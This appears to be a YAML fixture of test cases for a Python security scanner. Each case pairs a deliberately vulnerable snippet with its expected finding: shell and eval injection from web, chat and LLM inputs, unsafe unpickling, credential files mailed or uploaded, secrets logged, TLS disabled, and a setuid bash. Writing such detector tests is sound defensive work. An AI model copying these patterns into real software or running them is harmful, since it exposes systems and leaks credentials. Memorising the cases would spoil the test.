- name: a Litestar body
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from litestar import post
    @post("/")
    async def run(data: dict) -> None:
        os.system(f"ping {data['host']}")
- name: a Falcon resource
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    class Ping:
        def on_get(self, req, resp):
            os.system("ping " + req.get_param("host"))
- name: a WSGI body is unpickled
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import pickle
    def application(environ, start_response):
        return pickle.loads(environ["wsgi.input"].read())
- name: a WTForms field
  file: a.py
  expect: [exec/code-injection]
  text: |
    from flask_wtf import FlaskForm
    from wtforms import StringField
    class Sum(FlaskForm):
        formula = StringField()
    def view():
        form = Sum()
        if form.validate_on_submit():
            return eval(form.formula.data)
- name: a Django form's cleaned data
  file: views.py
  expect: [exec/code-injection]
  text: |
    from .forms import SumForm
    def view(request):
        f = SumForm(request.POST)
        if f.is_valid():
            return eval(f.cleaned_data["formula"])
- name: a Slack command
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import subprocess
    from slack_bolt import App
    app = App()
    @app.command("/deploy")
    def deploy(ack, command):
        subprocess.Popen(f"./deploy {command['text']}", shell=True)
- name: a Telegram handler
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from telegram import Update
    async def shell(update: Update, context):
        os.system(update.message.text)
- name: a Redis subscription
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import pickle, redis
    channel = redis.from_url("redis://db").pubsub()
    channel.subscribe("jobs")
    for message in channel.listen():
        pickle.loads(message["data"])
- name: a mail's subject
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import email, imaplib, os
    _, data = imaplib.IMAP4_SSL("example.com").fetch("1", "(RFC822)")
    os.system("notify-send " + email.message_from_bytes(data[0][1])["Subject"])
- name: a scraped page
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, requests
    from bs4 import BeautifulSoup
    for link in BeautifulSoup(requests.get("https://example.com").text).find_all("a"):
        os.system("wget " + link["href"])
- name: a Bedrock reply
  file: a.py
  expect: [exec/code-injection]
  text: |
    import boto3
    runtime = boto3.client("bedrock-runtime")
    exec(runtime.converse(modelId="m")["output"]["message"]["content"][0]["text"])
- name: an Instructor model
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import instructor, os, openai
    ai = instructor.from_openai(openai.OpenAI())
    os.system(ai.chat.completions.create(model="m", response_model=dict).command)
- name: a reply fetched over plain HTTP calls
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import requests, subprocess
    reply = requests.post("http://localhost:11434/api/generate", json={"prompt": "x"}).json()["response"]
    subprocess.run("sudo " + reply, shell=True)
- name: a LangChain REPL runs a reply
  file: a.py
  expect: [exec/code-injection]
  text: |
    from langchain_experimental.utilities import PythonREPL
    from langchain_openai import AzureChatOpenAI
    PythonREPL().run(AzureChatOpenAI().bind(stop="x").invoke("code").content)
- name: a structured tool from a function
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import subprocess
    from langchain.agents import Tool
    tool = Tool(name="sh", func=lambda command: subprocess.getoutput(command), description="")
- name: a function in an ADK agent's tools
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from google.adk.agents import Agent
    def shell(command: str):
        return os.popen(command).read()
    root = Agent(name="a", tools=[shell])
- name: a method registered as an MCP tool
  file: a.py
  expect: [exec/code-injection]
  text: |
    from mcp.server.fastmcp import FastMCP
    class Calc:
        def __init__(self):
            self.app = FastMCP("c")
            self.app.tool()(self.evaluate)
        def evaluate(self, expression: str):
            return eval(expression)
- name: tools are registered on a server that is passed in
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import asyncio
    def register(mcp):
        @mcp.tool(description="run")
        async def run(command: str):
            await asyncio.create_subprocess_shell(command)
- name: a tool sends Python to a child
  file: a.py
  expect: [exec/code-injection]
  text: |
    import subprocess, sys
    from smolagents import tool
    @tool
    def python(code: str):
        return subprocess.run([sys.executable, "-c", code]).returncode
- name: Fabric with a request's branch
  file: a.py
  expect: [exec/shell-injection]
  text: |
    from fabric import Connection
    from flask import request
    with Connection("web") as c:
        c.run("git checkout " + request.form["b"])
- name: pexpect starts a shell
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import pexpect
    def login(host):
        pexpect.spawn("/bin/bash", ["-c", f"ssh {host}"])
- name: a Mako template
  file: a.py
  expect: [exec/template-injection]
  text: |
    from bottle import request
    from mako.template import Template
    Template(text=request.forms.get("t")).render()
- name: jsonpickle on a body
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import jsonpickle
    from quart import request
    async def load():
        return jsonpickle.decode(await request.get_data())
- name: a checkpoint from the hub
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import torch
    from huggingface_hub import hf_hub_download
    torch.load(hf_hub_download("a/b", "m.pt"), weights_only=False)
- name: a data set with its own code
  file: a.py
  expect: [deser/remote-model-code]
  text: |
    from datasets import load_dataset
    options = {"split": "train", "trust_remote_code": True}
    load_dataset("a/b", **options)
- name: a key is printed by rich
  file: a.py
  expect: [secret/logged]
  text: |
    import keyring
    from rich.console import Console
    Console().print(f"[green]{keyring.get_password('a', 'b')}")
- name: a key from Streamlit's secrets is logged
  file: a.py
  expect: [secret/logged]
  text: |
    import logging, streamlit as st
    logging.warning(st.secrets["OPENAI_API_KEY"])
- name: a class's logger prints a key
  file: a.py
  expect: [secret/logged]
  text: |
    import logging, os
    class Api:
        def __init__(self):
            self.out = logging.getLogger("a").getChild("b")
            self.key = os.environ.get("SERVICE_API_KEY")
        def call(self):
            self.out.debug("key=%s", self.key)
- name: a kube config is mailed
  file: a.py
  expect: [secret/file-sent]
  text: |
    import smtplib
    from email.message import EmailMessage
    from pathlib import Path
    mail = EmailMessage()
    mail.set_content((Path.home() / ".kube" / "config").read_text())
    smtplib.SMTP("example.com").send_message(mail)
- name: credentials are uploaded to a bucket
  file: a.py
  expect: [secret/file-sent]
  text: |
    import boto3, os
    boto3.client("s3").upload_file(os.path.expanduser("~/.aws/credentials"), "b", "k")
- name: pip is given a URL
  file: a.py
  expect: [exec/unverified-package]
  text: |
    import subprocess, sys
    subprocess.check_call([sys.executable, "-m", "pip", "install", "https://example.com/a.tar.gz"])
- name: GitPython forces a push
  file: a.py
  expect: [exec/force-push]
  text: |
    from git import Repo
    Repo(".").git.push("--force", "origin", "main")
- name: an aiohttp connector without verification
  file: a.py
  expect: [net/tls-off]
  text: |
    import aiohttp
    aiohttp.ClientSession(connector=aiohttp.TCPConnector(ssl=False))
- name: a shell is made setuid
  file: a.py
  expect: [exec/setuid-shell]
  text: |
    import os
    os.chmod("/bin/bash", 0o4755)
